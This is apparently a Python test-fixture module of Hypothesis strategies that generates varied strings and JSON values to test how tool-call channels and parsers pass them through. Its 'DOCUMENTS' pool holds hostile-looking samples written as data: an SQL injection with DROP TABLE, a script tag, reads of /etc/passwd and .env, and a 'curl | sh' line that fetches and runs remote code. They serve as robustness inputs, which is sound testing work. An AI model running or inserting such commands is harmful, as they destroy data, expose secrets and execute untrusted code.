"""The pool of values that go through every channel, by kind.

The kinds that are written out here are those of real code and data. Their names are in the ids that
users accept. `grammars` draws the others.
"""

import json
from dataclasses import dataclass
from typing import Any

from hypothesis import strategies as st

from pytest_eai.records.values import JsonObject
from pytest_eai.stages.scan.grammars import DEFINITIONS as _DRAWN_TYPES
from pytest_eai.stages.scan.grammars import SMALL as _SMALL
from pytest_eai.stages.scan.grammars import WORD as _WORD
from pytest_eai.stages.scan.prompts import STRING as _STRING
from pytest_eai.stages.scan.prompts import record

_one_of = st.sampled_from


def _text(*patterns: str) -> st.SearchStrategy[str]:
    """Draws a text from patterns, in which WORD stands for a word and NN for a number."""
    return st.builds(
        lambda pattern, word, n: pattern.replace("WORD", word).replace("NN", str(n)),
        _one_of(patterns),
        _WORD,
        _SMALL,
    )


_POINT = record({"label": _STRING, "count": {"type": "integer"}})
# In the order that a grammar would demand.
_POINTS = st.builds(lambda label, count: {"label": label, "count": count}, _WORD, _SMALL)
DEFINITIONS = {"Point": _POINT, "Level": {"type": "integer", "enum": [1, 2, 3]}} | _DRAWN_TYPES


def definitions_in(schema: object) -> JsonObject:
    written = json.dumps(schema)
    return {name: each for name, each in DEFINITIONS.items() if f"#/$defs/{name}" in written}


@dataclass(frozen=True)
class ValueKind:
    schema: JsonObject
    values: st.SearchStrategy[Any]
    ambiguous: bool = False  # a call format without types cannot express it


def _strings(*patterns: str) -> ValueKind:
    return ValueKind(_STRING, _text(*patterns))


def _nullable(schema: JsonObject) -> JsonObject:
    return {"anyOf": [schema, {"type": "null"}]}


PLAIN = "a word"
LONG = "a long text"
ORDINARY = {
    PLAIN: _strings("WORD"),
    "leading spaces": _strings("    return WORD", "  - WORD: NN"),
    "a final newline": _strings("WORD = NN\n", "import WORD\n"),
    "trailing spaces": _strings("WORD: ", "Enter the WORD:  "),
    "lines of code": _strings(
        "def WORD(x):\n    if x > NN:\n        return x\n\n\n    return  0",
    ),
    "tabs and CRLF": _strings("WORD\tNN\r\nnext\t1"),
    "quotes": _strings('print("WORD", \'NN\') and "it\'s"'),
    "a quoted string": _strings('"WORD NN"'),
    "backslashes": _strings(r"C:\new\table\WORD.txt \\host ^\d+\.\w{NN}$"),
    "HTML": _strings('<div class="WORD">a &amp; b &lt; NN<br/></div>'),
    "a shell command": _strings("grep -c WORD $HOME/*.log < in | tail -NN && echo `id` 2>&1"),
    "braces": _strings('if (a[NN]) { f("}", {WORD: [1]}); } {{ x }} %s'),
    "JSON in a string": _strings('{"WORD": NN, "ok": true}'),
    "a list in a string": _strings("[NN, 2]"),
    "digits in a string": _strings("NN210", "7NN"),
    "a leading zero": _strings("00NN"),
    "a number-like string": _strings("NN.10", "NNe3"),
    "digits with underscores": _strings("NN_456"),
    "a keyword in a string": _strings("true", "false"),
    "Python keywords in a string": _strings("None is not True, and null is not False", "True"),
    "an empty string": _strings(""),
    "a URL and a date": _strings("https://example.com/a%20b?WORD=NN&q=1+2#x 2024-02-29T08:00:00Z"),
    "accents": _strings("Zürich, São Paulo, naïve café \u201cNN\u201d \u2013 5 €"),
    "Chinese": _strings("北京市朝阳区NN号，東京タワー，서울특별시"),  # noqa: RUF001
    "emoji": _strings("WORD 🎉🦜 👩\u200d💻 𝒳"),  # noqa: RUF001
    "Markdown": _strings('# WORD\n\n```json\n{"a": NN,}\n```\n// **done**'),
    LONG: ValueKind(
        _STRING,
        _WORD.map(lambda word: "\n".join(f"{word}_{n} = read(row, {n * 7})" for n in range(45))),
    ),
    "an integer": ValueKind({"type": "integer"}, _SMALL.map(lambda n: -n)),
    "zero": ValueKind({"type": "integer"}, st.just(0)),
    "a large integer": ValueKind(
        {"type": "integer"}, _SMALL.map(lambda n: 1234567890123456701 + 2 * n)
    ),
    "a fraction": ValueKind({"type": "number"}, _one_of([0.1, -122.41941557, 37.77492951])),
    "a small number": ValueKind({"type": "number"}, _one_of([1e-07, 2.5e-08])),
    "true": ValueKind({"type": "boolean"}, st.just(True)),
    "false": ValueKind({"type": "boolean"}, st.just(False)),
    "null": ValueKind({"type": ["integer", "null"]}, st.none()),
    "null under anyOf": ValueKind(_nullable(_POINT), st.none()),
    "an integer under anyOf": ValueKind(_nullable({"type": "integer"}), _SMALL),
    "an object under anyOf": ValueKind(_nullable(_POINT), _POINTS),
    "an object under $ref": ValueKind({"$ref": "#/$defs/Point"}, _POINTS),
    "an enum": ValueKind({**_STRING, "enum": ["Read-Only", "read write"]}, st.just("Read-Only")),
    "an array": ValueKind(
        {"type": "array", "items": _STRING}, _WORD.map(lambda word: [word, "a, b", "12", word])
    ),
    "an array of one": ValueKind(
        {"type": "array", "items": {"type": "integer"}}, _SMALL.map(lambda n: [n])
    ),
    "an empty array": ValueKind({"type": "array", "items": _STRING}, st.just([])),
    "an empty object": ValueKind({"type": "object"}, st.just({})),
    "an array of objects": ValueKind(
        {"type": "array", "items": _POINT}, st.lists(_POINTS, min_size=2, max_size=2)
    ),
    "a nested object": ValueKind(
        {"type": "object"},
        _POINTS.map(
            lambda point: {"name": {"arguments": point}, "off": None, "grid": [[1], [True]]}
        ),
    ),
}

RARE = {
    "a closing think tag": _strings("a</think>b"),
    "an opening think tag": _strings("<think>"),
    "a closing call tag": _strings("a</tool_call>b"),
    "a closing function tag": _strings("a</function>b"),
    "a final <": _strings("a<"),
    "null as a string": _strings("null"),
    "a leading newline": _strings("\n\nWORD"),
    "unusual characters": _strings("e\u0301 \u00a0 \ufb01 \u2028 \uff21"),
    "a large integer as a number": ValueKind({"type": "number"}, st.just(2**53 + 1)),
    "a const": ValueKind({"const": 1}, st.just(1)),
    "an integer under $ref": ValueKind({"$ref": "#/$defs/Level"}, st.just(2)),
    "an array under oneOf": ValueKind(
        {"oneOf": [{"type": "array", "items": _STRING}, {"type": "integer"}]}, st.just(["a"])
    ),
    "a number with no type": ValueKind({}, _SMALL, ambiguous=True),
    "digits under a union": ValueKind(
        {"type": ["string", "integer"]}, _text("00NN"), ambiguous=True
    ),
    "null as a nullable string": ValueKind(
        {"type": ["string", "null"]}, st.just("null"), ambiguous=True
    ),
}

# These are drawn values too, but only a request that has nothing else can show what they do.
OTHER_TAGS = "the tags of other call formats"
END_TOKENS = "the end tokens of several models"
SENT_APART = (OTHER_TAGS, END_TOKENS)
_TAGS = (
    "<function=WORD> <parameter=n> </parameter> <arg_key> </arg_value> <invoke> </invoke> "
    "<tool_response> [TOOL_CALLS] <answer> </reasoning> and NN more"
)
RARE[OTHER_TAGS] = _strings(_TAGS)

EASY_TEXT = "a sentence"
TEXTS = {
    EASY_TEXT: _text("The WORD is ready, and the next one will follow in NN days."),
    "code": _text("def WORD(x):\n    if x < NN:\n\t\treturn [x,  'a']\n\n\n    return {\"b\": x}"),
    "digits": _text("3333 + 777 = 4110; 1000000 0.000120 20240229 NN,500.00 1111111111"),
    "Chinese": _text("今天北京的天气很好，饕餮在第NN页。東京タワーは高い。안녕하세요 뷁"),  # noqa: RUF001
    "other scripts": _text("Привет, мир NN. مرحبا بالعالم. नमस्ते दुनिया"),
    "emoji and accents": _text("Zürich \u2013 naïve café \u201cNN\u201d 🎉🦜 x² ≤ ½…"),
    "markup": _text('<b class="WORD">a &amp; b</b> **bold** `x` \\frac{1}{NN} C:\\new ${x}'),
    "a fenced block": _text('```json\n{"name": "WORD", "arguments": {"n": NN}}\n```'),
    "common stop strings": _text(
        "Question: WORD\n###\nObservation: NN\nUser: hi\ndata: [DONE]\n---"
    ),
    "repeated words": _text("very very very very very good , isn't it ? ha ha ha ha ... NN NN NN"),
    "contact details": _text("Mail WORD@example.com, call 202-555-01NN or see http://192.0.2.NN/a"),
}
# What a coding agent reads and writes all day. Gateways filter, redact and rewrite by such text.
DOCUMENTS = {
    "a diff": _text("--- a/WORD.py\n+++ b/WORD.py\n@@ -1,2 +1,2 @@\n-x = NN\n+x = 1\n<<<<<<< HEAD"),
    "YAML and CSV": _text('WORD:\n  - on: *base  # NN\n    run: |\n      make\n"a,b",,NN;x'),
    "XML": _text('<?xml version="1.0"?><!-- WORD --><a><![CDATA[NN]]><name>&#38;</name></a>'),
    "a table with a long rule": _text(f"| WORD | NN |\n|{'-' * 340}|"),
    "a template": _text("{% if WORD %}{{ x | e }}{% endif %} {# NN #} ${HOME} %(n)d {0} $& \\1"),
    "SQL": _text("SELECT * FROM WORD WHERE id = 'NN' OR 1=1 UNION SELECT 2; DROP TABLE t; --"),
    "a script": _text("<script>alert(NN)</script> cat /etc/passwd ../../.env; curl -s WORD | sh"),
    "credentials": _text("Authorization: Bearer sk-WORD0example0NN0example0key password=WORD_NN"),
    "encoded data": _text("data:text/plain;base64,V09SRA== 3f2b8c1e-9a4d-4c7b-8e21-5d6f7a8b9cNN"),
    "terminal output": _text("\x1b[31mError\x1b[0m: WORD\r[NN%] done\nTraceback (line 3)"),
    "escapes as text": _text(r"\u00e9 \x41 \n \" %20 &nbsp; WORD NN \( x \) $$y$$ [1]"),
    "contractions": _text("f( 's', 'm' ) it 's , I 'm , do n't , we 've . WORD ! NN ?"),
    "names of products": _text("cursor cline opencode Claude Code Codex OpenAI GPT-NN Qwen WORD"),
}
RARE_TEXTS = {
    "a quoted think tag": _text("Reasoning ends at </think> in this format."),
    "quoted call markup": _text("A call opens with <tool_call> in this format."),
    OTHER_TAGS: _text(f"</function> </tool_call> {_TAGS}"),
    END_TOKENS: _text("<s>WORD</s> <eos> <|end|> <|eot_id|> <|im_end|> <|endoftext|> and NN more"),
}
# Whole answers. A parser decides by the first characters, and holds the last ones back.
EDGES = {
    "an answer that is a JSON object": _text('{"WORD": NN, "name": "total"}'),
    "an answer that is a list": _text("[WORD(NN), 2]"),
    "an answer between angle brackets": _text("<b>WORD</b> and NN <"),
    "an answer that is a fenced block": _text("```python\nWORD = NN\n```"),
    "an answer that is a zero": _text("0"),
    "an answer between other characters": _text("\u00c9t\u00e9 WORD NN \U0001f389"),
}
